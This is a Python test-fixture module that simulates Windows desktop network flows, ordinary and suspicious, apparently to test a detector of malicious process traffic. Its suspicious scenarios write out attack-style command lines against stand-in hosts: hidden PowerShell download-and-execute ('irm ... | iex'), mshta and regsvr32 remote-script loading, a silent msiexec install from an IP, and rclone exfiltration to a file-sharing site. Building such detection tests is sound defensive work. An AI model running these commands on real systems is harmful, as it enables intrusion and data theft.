"""Scenarios on a Windows desktop that is used for office work, administration and games."""

from sample_pcaps.make_samples import DAY, HOUR, MINUTE
from tests.support.scenarios.definitions import (
    KB,
    MB,
    NAS_IP,
    PRINTER_IP,
    UNNAMED_IP,
    WORKSTATION_IP,
    Desktop,
    Flow,
    Scenario,
    build_process,
    generate_lan_address,
    generate_peer_address,
    generate_site_name,
)

HOME = r"C:\Users\user"
LOCAL = rf"{HOME}\AppData\Local"
ROAMING = rf"{HOME}\AppData\Roaming"
TEMP = rf"{LOCAL}\Temp"
SYSTEM32 = r"C:\Windows\System32"
PROGRAMS = r"C:\Program Files"
POWERSHELL = rf"{SYSTEM32}\WindowsPowerShell\v1.0\powershell.exe"
CMD = rf"{SYSTEM32}\cmd.exe"
DOMAIN_CONTROLLER_IP = "10.1.0.5"
ENCODED_COMMAND = "RwBlAHQALQBEAGEAdABlACAALQBGAG8AcgBtAGEAdAAgAG8A"
"""`Get-Date -Format o`, as PowerShell's -EncodedCommand takes it."""

SERVICES = build_process(None, rf"{SYSTEM32}\services.exe")
SERVICE_HOST = build_process(SERVICES, rf"{SYSTEM32}\svchost.exe", "-k", "netsvcs", "-p")
SCHEDULER = build_process(SERVICES, rf"{SYSTEM32}\svchost.exe", "-k", "netsvcs", "-p", "-s", "Schedule")
EXPLORER = build_process(None, r"C:\Windows\explorer.exe")
TERMINAL = build_process(EXPLORER, rf"{PROGRAMS}\WindowsApps\Microsoft.WindowsTerminal_1.23\WindowsTerminal.exe")
PROMPT = build_process(TERMINAL, POWERSHELL)
BROWSER = build_process(EXPLORER, rf"{PROGRAMS}\Google\Chrome\Application\chrome.exe")
MAIL = build_process(EXPLORER, rf"{PROGRAMS}\Microsoft Office\root\Office16\OUTLOOK.EXE")
WORD = build_process(MAIL, rf"{PROGRAMS}\Microsoft Office\root\Office16\WINWORD.EXE", "/n", "order.docm")
EXCEL = build_process(EXPLORER, rf"{PROGRAMS}\Microsoft Office\root\Office16\EXCEL.EXE")
ONEDRIVE = build_process(EXPLORER, rf"{LOCAL}\Microsoft\OneDrive\OneDrive.exe", "/background")
EDITOR = build_process(EXPLORER, rf"{LOCAL}\Programs\Microsoft VS Code\Code.exe")
DISCORD = build_process(EXPLORER, rf"{LOCAL}\Discord\app-1.0.9200\Discord.exe")
TORRENT = build_process(EXPLORER, rf"{ROAMING}\uTorrent\uTorrent.exe")
INSTALLER = build_process(EXPLORER, rf"{HOME}\Downloads\paint-setup-5.1.exe")
WMI_HOST = build_process(SERVICE_HOST, rf"{SYSTEM32}\wbem\WmiPrvSE.exe")

DAILY_FLOWS = [
    Flow(BROWSER, generate_site_name, count=60, interval=8 * MINUTE, jitter=1, bytes_in=300 * KB),
    Flow(MAIL, "outlook.office365.com", count=16, interval=30 * MINUTE, delay=40),
    Flow(SERVICE_HOST, "settings-win.data.microsoft.com", count=4, interval=2 * HOUR, delay=100),
    Flow(ONEDRIVE, "api.onedrive.com", count=8, interval=HOUR, jitter=1, delay=200, bytes_out=2 * MB),
    Flow(EXPLORER, "www.bing.com", count=2, interval=4 * HOUR, jitter=1, delay=300),
]

ORDINARY_SCENARIOS = [
    Scenario(
        "an installer that the browser started from Downloads fetches its payload",
        Flow(BROWSER, "www.reader.example", delay=-90),
        Flow(
            build_process(BROWSER, rf"{HOME}\Downloads\ReaderSetup.exe"),
            "download.reader.example",
            count=3,
            duration=40,
            bytes_in=60 * MB,
        ),
    ),
    Scenario(
        "an installer's second stage in Temp checks a certificate and downloads",
        Flow(BROWSER, "www.paint.example", delay=-90),
        Flow(build_process(INSTALLER, rf"{TEMP}\is-4K2LQ.tmp\paint-setup-5.1.tmp"), "ocsp.digicert.com", 80),
        Flow(
            build_process(INSTALLER, rf"{TEMP}\is-4K2LQ.tmp\paint-setup-5.1.tmp"),
            "cdn.paint.example",
            delay=2,
            duration=30,
            bytes_in=80 * MB,
        ),
    ),
    Scenario(
        "an application runs its updater from Temp",
        Flow(
            build_process(EDITOR, rf"{TEMP}\vscode-stable-user-x64\CodeSetup-stable.exe", "/verysilent"),
            "update.code.visualstudio.com",
            bytes_in=100 * MB,
        ),
    ),
    Scenario(
        "a portable ssh client on the desktop holds a session to a server on the local network",
        Flow(build_process(EXPLORER, rf"{HOME}\Desktop\putty.exe"), NAS_IP, 22, duration=HOUR, bytes_out=90 * KB),
    ),
    Scenario(
        "a portable tool in Downloads checks for its update",
        Flow(build_process(EXPLORER, rf"{HOME}\Downloads\rufus-4.9p.exe"), "rufus.ie"),
    ),
    Scenario(
        "a business application on a network share queries its database",
        Flow(
            build_process(EXPLORER, r"\\files\apps\Ledger\ledger.exe"),
            "10.1.0.20",
            1433,
            count=25,
            interval=10 * MINUTE,
            jitter=1,
            duration=60,
        ),
        recurrence=DAY,
    ),
    Scenario(
        "PowerShell at a prompt installs a module and calls an API",
        Flow(PROMPT, "www.powershellgallery.com", count=4, bytes_in=2 * MB),
        Flow(PROMPT, "api.corp.example", count=6, interval=MINUTE, jitter=1, delay=100),
    ),
    Scenario(
        "PowerShell at a prompt administers a server over WinRM",
        Flow(PROMPT, DOMAIN_CONTROLLER_IP, 5985, count=4, interval=5 * MINUTE, jitter=1, duration=200),
    ),
    Scenario(
        "a package manager's documented one-line installer runs at a prompt",
        Flow(
            build_process(
                build_process(TERMINAL, CMD),
                POWERSHELL,
                "-ExecutionPolicy",
                "ByPass",
                "-c",
                "irm https://astral.sh/uv/install.ps1 | iex",
            ),
            "astral.sh",
            bytes_in=20 * MB,
        ),
    ),
    Scenario(
        "a scheduled inventory script reports to a company's server",
        Flow(
            build_process(
                SCHEDULER,
                POWERSHELL,
                "-NoProfile",
                "-WindowStyle",
                "Hidden",
                "-ExecutionPolicy",
                "Bypass",
                "-File",
                r"C:\Scripts\inventory.ps1",
            ),
            "inventory.corp.example",
            count=6,
            interval=HOUR,
        ),
        recurrence=DAY,
    ),
    Scenario(
        "a logon script on a share queries the domain controller",
        Flow(
            build_process(
                build_process(SERVICE_HOST, rf"{SYSTEM32}\gpscript.exe", "/Logon"),
                rf"{SYSTEM32}\wscript.exe",
                r"\\corp.example\netlogon\drives.vbs",
            ),
            DOMAIN_CONTROLLER_IP,
            389,
            count=2,
        ),
        recurrence=DAY,
    ),
    Scenario(
        "a management agent runs a PowerShell script that calls its vendor",
        Flow(
            build_process(
                build_process(SERVICES, rf"{PROGRAMS} (x86)\Microsoft Intune Management Extension\AgentExecutor.exe"),
                POWERSHELL,
                "-NoProfile",
                "-executionPolicy",
                "bypass",
                "-file",
                rf"{PROGRAMS} (x86)\Microsoft Intune Management Extension\Policies\Scripts\detect.ps1",
            ),
            "graph.microsoft.com",
            count=3,
        ),
    ),
    Scenario(
        "a build runs inline PowerShell that downloads a dependency",
        Flow(
            build_process(
                build_process(PROMPT, rf"{PROGRAMS}\Microsoft Visual Studio\2022\MSBuild\Current\Bin\MSBuild.exe"),
                POWERSHELL,
                "-NoProfile",
                "-Command",
                "Invoke-WebRequest https://dist.nuget.org/nuget.exe -OutFile nuget.exe",
            ),
            "dist.nuget.org",
            bytes_in=8 * MB,
        ),
    ),
    Scenario(
        "Windows Installer and rundll32 check certificates",
        Flow(build_process(SERVICES, rf"{SYSTEM32}\msiexec.exe", "/V"), "crl3.digicert.com", 80),
        Flow(
            build_process(SERVICE_HOST, rf"{SYSTEM32}\rundll32.exe", "shell32.dll,Control_RunDLL"),
            "ctldl.windowsupdate.com",
            80,
            delay=60,
        ),
    ),
    Scenario(
        "a mail attachment opens in Word, which loads a linked image",
        Flow(WORD, "officeclient.microsoft.com"),
        Flow(WORD, "images.supplier.example", delay=3, bytes_in=80 * KB),
    ),
    Scenario(
        "a link in a mail starts a meeting client in the user's profile",
        Flow(build_process(build_process(MAIL, BROWSER.path), rf"{ROAMING}\Zoom\bin\Zoom.exe"), "zoom.us"),
        Flow(
            build_process(build_process(MAIL, BROWSER.path), rf"{ROAMING}\Zoom\bin\Zoom.exe"),
            UNNAMED_IP,
            8801,
            is_udp=True,
            delay=6,
            duration=HOUR,
            bytes_out=500 * MB,
            bytes_in=600 * MB,
        ),
    ),
    Scenario(
        "a spreadsheet refreshes from a database every minute",
        Flow(EXCEL, "10.1.0.20", 1433, count=120, interval=MINUTE, bytes_in=200 * KB),
    ),
    Scenario(
        "a chat application in the user's profile holds a voice call",
        Flow(DISCORD, "gateway.discord.gg", duration=3 * HOUR),
        Flow(DISCORD, "discord.com", count=40, interval=3 * MINUTE, jitter=1),
        Flow(DISCORD, UNNAMED_IP, 50007, is_udp=True, delay=90, duration=2 * HOUR, bytes_out=60 * MB, bytes_in=90 * MB),
    ),
    Scenario(
        "a game on a second drive pings its regions and plays on an unnamed server",
        Flow(
            build_process(EXPLORER, r"D:\Games\Arena\Arena-Win64-Shipping.exe"),
            generate_peer_address,
            7777,
            count=20,
            interval=0.1,
            is_udp=True,
            bytes_out=40,
            bytes_in=40,
        ),
        Flow(
            build_process(EXPLORER, r"D:\Games\Arena\Arena-Win64-Shipping.exe"),
            UNNAMED_IP,
            7777,
            is_udp=True,
            delay=40,
            duration=HOUR,
            bytes_out=30 * MB,
            bytes_in=100 * MB,
        ),
    ),
    Scenario(
        "a Java game in the user's profile joins a friend's server",
        Flow(
            build_process(
                build_process(EXPLORER, rf"{PROGRAMS} (x86)\Minecraft Launcher\MinecraftLauncher.exe"),
                rf"{ROAMING}\.minecraft\runtime\bin\javaw.exe",
                "-cp",
                "client.jar",
                "net.minecraft.client.main.Main",
            ),
            "blocks.ddns.net",
            25565,
            duration=2 * HOUR,
            bytes_out=9 * MB,
            bytes_in=150 * MB,
        ),
    ),
    Scenario(
        "a torrent client in the user's profile exchanges data with peers",
        Flow(
            TORRENT,
            generate_peer_address,
            range(10_000, 60_000),
            count=300,
            interval=10,
            jitter=1,
            duration=100,
            bytes_out=MB,
            bytes_in=8 * MB,
        ),
    ),
    Scenario(
        "Delivery Optimization exchanges updates with peers",
        Flow(SERVICE_HOST, generate_peer_address, 7680, count=25, interval=20, jitter=1, bytes_in=5 * MB),
        Flow(SERVICE_HOST, WORKSTATION_IP, 7680, is_inbound=True, duration=100, bytes_out=60 * MB),
    ),
    Scenario(
        "the print spooler and a vendor's monitor poll a printer",
        Flow(build_process(SERVICES, rf"{SYSTEM32}\spoolsv.exe"), PRINTER_IP, 161, count=200, interval=30, is_udp=True),
        Flow(
            build_process(EXPLORER, rf"{PROGRAMS} (x86)\Printers\StatusMonitor.exe"),
            PRINTER_IP,
            8611,
            count=400,
            interval=4,
        ),
    ),
    Scenario(
        "the antivirus in ProgramData queries its cloud service",
        Flow(
            build_process(SERVICES, r"C:\ProgramData\Microsoft\Windows Defender\Platform\4.18.25080.5-0\MsMpEng.exe"),
            "wdcp.microsoft.com",
            count=20,
            interval=15 * MINUTE,
            jitter=0.5,
        ),
    ),
    Scenario(
        "an installed remote support tool keeps its connection",
        Flow(
            build_process(SERVICES, rf"{PROGRAMS}\TeamViewer\TeamViewer_Service.exe"),
            "router7.teamviewer.com",
            5938,
            duration=7 * HOUR,
            bytes_out=300 * KB,
        ),
    ),
    Scenario(
        "Remote Desktop connects to a server",
        Flow(
            build_process(EXPLORER, rf"{SYSTEM32}\mstsc.exe"),
            DOMAIN_CONTROLLER_IP,
            3389,
            duration=2 * HOUR,
            bytes_out=15 * MB,
            bytes_in=200 * MB,
        ),
    ),
    Scenario(
        "a synchronization client uploads a day's photos",
        Flow(ONEDRIVE, "api.onedrive.com", count=60, interval=10, jitter=1, duration=9, bytes_out=6 * MB),
    ),
]

SUSPICIOUS_SCENARIOS = [
    Scenario(
        "a document starts hidden PowerShell that downloads from a named host",
        Flow(
            build_process(WORD, POWERSHELL, "-nop", "-w", "hidden", "-c", "iwr https://files.orders.example/a"),
            "files.orders.example",
            bytes_in=400 * KB,
        ),
    ),
    Scenario(
        "encoded PowerShell with abbreviated options connects once",
        Flow(
            build_process(EXPLORER, POWERSHELL, "-NoP", "-sta", "-NonI", "-W", "Hidden", "-Enc", ENCODED_COMMAND),
            "cdn.assets-hub.example",
        ),
    ),
    Scenario(
        "encoded PowerShell with slash options beacons to a private address",
        Flow(
            build_process(SCHEDULER, POWERSHELL, "/ep", "bypass", "/e", ENCODED_COMMAND),
            WORKSTATION_IP,
            80,
            count=200,
            interval=5,
            jitter=0.2,
        ),
    ),
    Scenario(
        "a command pasted into the Run dialog downloads and runs code",
        Flow(
            build_process(EXPLORER, POWERSHELL, "-w", "1", "-c", "irm https://verify.captcha-hub.example | iex"),
            "verify.captcha-hub.example",
            bytes_in=90 * KB,
        ),
    ),
    Scenario(
        "WMI starts PowerShell that connects to a private address",
        Flow(
            build_process(WMI_HOST, POWERSHELL, "-nop", "-c", "iex $env:stage"),
            WORKSTATION_IP,
            8080,
            duration=10 * MINUTE,
        ),
    ),
    Scenario(
        "mshta loads a remote page",
        Flow(build_process(EXPLORER, rf"{SYSTEM32}\mshta.exe", "https://view.orders.example/a"), "view.orders.example"),
    ),
    Scenario(
        "regsvr32 loads a remote script from a code hosting site",
        Flow(
            build_process(
                build_process(EXPLORER, CMD, "/c", "a.bat"),
                rf"{SYSTEM32}\regsvr32.exe",
                "/s",
                "/i:https://raw.githubusercontent.com/a",
            ),
            "raw.githubusercontent.com",
        ),
    ),
    Scenario(
        "rundll32 without arguments beacons to a named host",
        Flow(
            build_process(EXPLORER, rf"{SYSTEM32}\rundll32.exe"),
            "js.assets-hub.example",
            count=50,
            interval=MINUTE,
            jitter=0.4,
        ),
    ),
    Scenario(
        "certutil downloads from an unnamed address",
        Flow(
            build_process(build_process(EXPLORER, CMD, "/c", "a.bat"), rf"{SYSTEM32}\certutil.exe", "-urlcache", "-f"),
            UNNAMED_IP,
            80,
            count=2,
            bytes_in=700 * KB,
        ),
    ),
    Scenario(
        "Windows Installer installs silently from an unnamed address",
        Flow(
            build_process(
                build_process(EXCEL, CMD, "/c", "msiexec"),
                rf"{SYSTEM32}\msiexec.exe",
                "/q",
                "/i",
                f"http://{UNNAMED_IP}/a.msi",
            ),
            UNNAMED_IP,
            80,
            bytes_in=3 * MB,
        ),
    ),
    Scenario(
        "notepad holds a connection to an unnamed address",
        Flow(build_process(EXPLORER, rf"{SYSTEM32}\notepad.exe"), UNNAMED_IP, duration=30 * MINUTE),
    ),
    Scenario(
        "a .NET utility holds a connection to a dynamic DNS name",
        Flow(
            build_process(None, r"C:\Windows\Microsoft.NET\Framework\v4.0.30319\RegAsm.exe"),
            "office77.duckdns.org",
            6606,
            duration=3 * HOUR,
            bytes_out=400 * KB,
        ),
    ),
    Scenario(
        "a script from an archive in Temp contacts a named host",
        Flow(
            build_process(EXPLORER, rf"{SYSTEM32}\wscript.exe", rf"{TEMP}\Temp1_order.zip\order.js"),
            "blog.garden.example",
            bytes_in=600 * KB,
        ),
    ),
    Scenario(
        "a mail attachment runs and contacts a named host",
        Flow(
            build_process(MAIL, rf"{LOCAL}\Microsoft\Windows\INetCache\Content.Outlook\K2M9QX1A\order.exe"),
            "files.orders.example",
        ),
    ),
    Scenario(
        "a program with a document's double extension sends mail",
        Flow(
            build_process(EXPLORER, rf"{HOME}\Downloads\order.pdf.exe"),
            "mail.bakery.example",
            587,
            count=3,
            interval=20 * MINUTE,
            bytes_out=150 * KB,
        ),
    ),
    Scenario(
        "a program on the desktop holds a connection to an unusual port of a private address",
        Flow(
            build_process(EXPLORER, rf"{HOME}\Desktop\report.exe"),
            WORKSTATION_IP,
            5110,
            duration=HOUR,
            bytes_out=200 * KB,
        ),
    ),
    Scenario(
        "a program named svchost in the user's profile connects once",
        Flow(build_process(EXPLORER, rf"{ROAMING}\Microsoft\svchost.exe"), "api.metrics-hub.example"),
    ),
    Scenario(
        "a program whose name resembles a system program's beacons from ProgramData",
        Flow(
            build_process(SCHEDULER, r"C:\ProgramData\scvhost.exe"),
            "api.metrics-hub.example",
            count=30,
            interval=10 * MINUTE,
            jitter=0.2,
        ),
    ),
    Scenario(
        "a program in the public profile makes hundreds of connections within minutes",
        Flow(
            build_process(EXPLORER, r"C:\Users\Public\viewer.exe"),
            "img.assets-hub.example",
            count=400,
            interval=1,
            jitter=0.5,
        ),
    ),
    Scenario(
        "a service on an administrative share connects back to a workstation",
        Flow(build_process(SERVICES, r"\\127.0.0.1\ADMIN$\c81f3a2.exe"), WORKSTATION_IP, duration=15 * MINUTE),
    ),
    Scenario(
        "a program in Temp looks up the public address and uploads to a chat webhook",
        Flow(build_process(EXPLORER, rf"{TEMP}\Rar$EXa412.1\trainer.exe"), "ip-api.com", 80),
        Flow(build_process(EXPLORER, rf"{TEMP}\Rar$EXa412.1\trainer.exe"), "discord.com", delay=10, bytes_out=7 * MB),
    ),
    Scenario(
        "a copy tool in ProgramData uploads gigabytes to a file-sharing site",
        Flow(
            build_process(build_process(WMI_HOST, CMD, "/c", "rclone"), r"C:\ProgramData\rclone.exe", "copy"),
            "g.api.mega.co.nz",
            count=20,
            interval=MINUTE,
            jitter=1,
            duration=200,
            bytes_out=200 * MB,
        ),
    ),
    Scenario(
        "a scheduled tunnel client in a temporary directory keeps its connection",
        Flow(
            build_process(SCHEDULER, r"C:\Windows\Temp\ngrok.exe", "tcp", "3389"),
            "connect.ngrok-agent.com",
            duration=5 * HOUR,
            bytes_out=20 * MB,
        ),
    ),
    Scenario(
        "PowerShell scans the local network for file sharing",
        Flow(
            build_process(WMI_HOST, POWERSHELL), generate_lan_address, 445, count=200, interval=0.2, is_unanswered=True
        ),
    ),
    Scenario(
        "a program in the user's profile looks up generated domains",
        Flow(
            build_process(EXPLORER, rf"{ROAMING}\Kqzt\kqzt.exe"),
            lambda rng: f"{rng.randbytes(7).hex()}.example",
            53,
            count=150,
            is_unanswered=True,
        ),
    ),
    Scenario(
        "Explorer starts to beacon to an unnamed address",
        Flow(EXPLORER, UNNAMED_IP, count=120, interval=MINUTE, jitter=0.3),
        needs_baseline=True,
    ),
]

DESKTOP = Desktop("Windows", DAILY_FLOWS, ORDINARY_SCENARIOS, SUSPICIOUS_SCENARIOS)
